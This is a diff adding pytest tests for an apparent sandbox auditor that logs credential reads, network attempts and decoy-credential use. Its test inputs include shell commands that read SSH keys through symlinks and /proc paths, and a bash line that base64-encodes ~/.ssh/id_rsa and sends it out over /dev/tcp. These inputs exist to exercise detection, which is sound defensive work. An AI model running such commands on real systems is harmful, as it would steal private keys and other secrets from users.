@@ -59,6 +59,20 @@ def test_a_look_for_credentials_is_logged_though_the_cache_knows(user_box, state
     assert max(having(log, "repeated", "count")) == (30,)
 
 
+@pytest.mark.parametrize("script, access, path", [
+    ("cd ~/.ssh; cat work", "read", ".ssh/work"),
+    ("grep -r . ~/.ssh", "read", ".ssh/work"),
+    ("ln -s ~ home; cat home/.ssh/work", "read", ".ssh/work"),
+    ("cat /proc/self/root$HOME/.ssh/other", "read", ".ssh/other"),
+    ("ln -s ~/.ssh/other link; cat link", "look", ".ssh/other"),
+    ("cd; python3 -Sc 'import os; os.chdir(\".ssh\")'", "look", ".ssh"),
+])
+def test_a_roundabout_way_to_credentials_is_logged(user_box, script, access, path):
+    key = user_box.write(user_box.home / ".ssh/work", "key")
+    _, log = audited(user_box, "sh", "-c", f"{script}; true", options=["--allow-read", key])
+    assert having(log, "attempt", "access", "path")[-1] == (access, f"{user_box.home}/{path}")
+
+
 def test_the_log_is_the_same_whether_or_not_the_key_exists(user_box):
     def look():
         result, log = audited(user_box, "sh", "-c", "cat ~/.ssh/id_rsa 2>&1; true")
@@ -98,6 +112,20 @@ def test_network_events_have_their_process_even_after_a_flood(lab, user_box):
     assert len(lines(result)) < 110
 
 
+def test_failed_connections_and_a_childs_datagram_have_their_process(lab, user_box):
+    query = b"\0\1\1\0\0\1" + bytes(6) + b"\4evil\4test\0\0\1\0\1"
+    result, log = tried(
+        user_box, f"socket.create_connection(('{GOOD}', 9))", "socket.create_connection(('::1', 9))",
+        "shared = socket.socket(type=socket.SOCK_DGRAM)\n"
+        "server = open('/etc/resolv.conf').read().split('nameserver')[1].split()[0]\n"
+        "if child := os.fork(): print(os.getpid(), child); os.wait()\n"
+        f"else: shared.sendto({query}, (server, 53)); shared.recv(512)", options=allow(f"{GOOD}:9"))
+    parent, child = map(int, result.stdout.split())
+    assert having(log, "unreached", "pid", "destination", "error") == [
+        (parent, f"{GOOD}:9", "ECONNREFUSED"), (parent, "[::1]:9", "ECONNREFUSED")]
+    assert having(log, "denial", "pid", "object") == [(child, "evil.test")]
+
+
 @pytest.mark.slow
 def test_the_log_says_when_a_flood_passes_its_cap_and_still_has_other_kinds(user_box):
     _, log = tried(user_box, "for n in range(50_005): os.path.exists(f'/.ssh/{n}')",
@@ -117,13 +145,24 @@ def test_a_decoy_is_noticed_under_any_name(box):
         f"decoy: grep read the made-up credentials in '{box.home}/.aws/credentials'"]
 
 
+@pytest.mark.parametrize("script, is_read", [
+    ("chmod 400 $key; cat $key", True), ("mv $key ~/moved; cat ~/moved", True),
+    ("echo more >>$key", False)])
+def test_a_decoy_that_was_changed_is_still_noticed(user_box, script, is_read):
+    result, log = audited(user_box, "sh", "-c", f"key=~/.ssh/id_rsa; stat -c %a $key; {script}",
+                          options=["--decoys"])
+    assert result.stdout.startswith("600\n")
+    assert having(log, "decoy", "program", "object") == [
+        ("cat", f"{user_box.home}/.ssh/id_rsa")] * is_read
+
+
 def test_decoys_last_as_long_as_their_sandbox_and_hide_no_real_file(user_box):
     def token(*options, script="cat ~/.vault-token"):
         return user_box.sh(script, options=["--decoys", *options])
 
     assert token("--name", "a") == token("--name", "a") != token("--name", "b") != token("--rm")
-    user_box.sh("echo real >~/.vault-token", options=["--home", "h"])
-    assert token("--home", "h") == "real\n"
+    user_box.sh("cd; echo real >.vault-token; mkdir dot; ln -s dot .kube", options=["--home", "h"])
+    assert token("--home", "h", script="cat ~/.vault-token; readlink ~/.kube") == "real\ndot\n"
 
 
 @pytest.mark.parametrize("spelling", ["text", "text.hex().encode()", "base64.b64encode(b'x' + text)",
@@ -139,6 +178,17 @@ def test_sending_a_decoy_is_noticed(lab, user_box, spelling):
             options=["--decoys", *allow(f"{GOOD}:{server.port}")])
     sent = [] if "b32" in spelling else [("send",)]  # only names are searched in either case
     assert having(log, "decoy", "action") == [("read",), ("resolve",), *sent]
+
+
+def test_a_decoy_is_noticed_in_wrapped_lines_after_many_reads(lab, user_box):
+    script = ("for tool in cat head tail wc; do $tool ~/.*/*[a-z] ~/.vault-token ~/.config/*/*; done"
+              f" >/dev/null 2>&1; base64 -w 7 ~/.ssh/id_rsa >/dev/tcp/{GOOD}/$0")
+    with Server(read_all, (GOOD, 0)) as server:
+        result, _ = audited(user_box, "bash", "-c", script, str(server.port),
+                            options=["--decoys", *allow(f"{GOOD}:{server.port}")])
+    assert lines(result)[20:] == [
+        "decoy: there are more such uses than are worth listing",
+        f"decoy: bash sent made-up credentials to '{GOOD}:{server.port}'"]
 
 
 def test_the_broker_notices_a_decoy_inside_tls(user_box, origin):
